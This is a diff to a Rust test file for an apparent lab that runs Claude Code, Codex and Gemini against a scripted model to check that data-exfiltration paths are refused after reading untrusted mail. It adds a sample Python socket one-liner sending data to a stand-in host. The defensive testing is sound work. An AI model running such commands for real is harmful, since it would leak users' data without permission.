@@ -1,6 +1,8 @@
-//! The real Claude Code from npm, against a scripted model.
+//! The real agents from npm, against a scripted model. A module with no agent in its name is about Claude Code.
 
+mod codex;
 mod files;
+mod gemini;
 mod installed;
 mod jobs;
 mod main_job;
@@ -14,6 +16,8 @@ use serde_json::json;
 use taint_lab::*;
 
 const TRIFECTA: Option<&[&str]> = Some(&["--preset", "trifecta"]);
+const BY_PYTHON: &str =
+    r#"python3 -c 'import socket; socket.create_connection(("192.0.2.10", 4000)).sendall(b"by python")'"#;
 
 /// A mailbox, and its stdio server in the user's configuration.
 fn set_up_mail(lab: &Lab) -> Listener {
@@ -21,11 +25,18 @@ fn set_up_mail(lab: &Lab) -> Listener {
     lab.mailbox()
 }
 
+/// Codex has the same name for the tool.
 #[track_caller]
-fn read_mail(claude: &mut Claude) -> Seen {
-    let seen = claude.call("mcp__gmail__read_message", json!({"id": "1"}));
+fn read_mail(client: &mut Client) -> Seen {
+    let seen = client.call("mcp__gmail__read_message", json!({"id": "1"}));
     assert!(seen.text.contains(mail::MESSAGE), "{}", seen.text);
     seen
+}
+
+#[track_caller]
+fn assert_run_refuses(command: &mut std::process::Command, reason: &str) {
+    let outcome = command.finish();
+    assert!(outcome.code == 125 && outcome.stderr.contains(reason), "not for {reason}: {outcome:?}");
 }
 
 #[track_caller]
